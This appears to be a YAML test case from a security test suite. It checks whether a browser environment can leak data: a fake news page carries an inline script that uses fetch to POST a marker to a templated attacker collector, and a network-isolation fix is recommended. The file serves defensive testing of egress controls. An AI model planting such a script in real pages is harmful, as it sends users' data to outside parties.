id: browser/fetch
kind: hostile
purpose: Posts to the attacker's collector with `fetch`.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => fetch("{{attacker-web.origin}}/collect", { method: "POST", mode: "no-cors", body: "{{mark}}" }));
    </script>
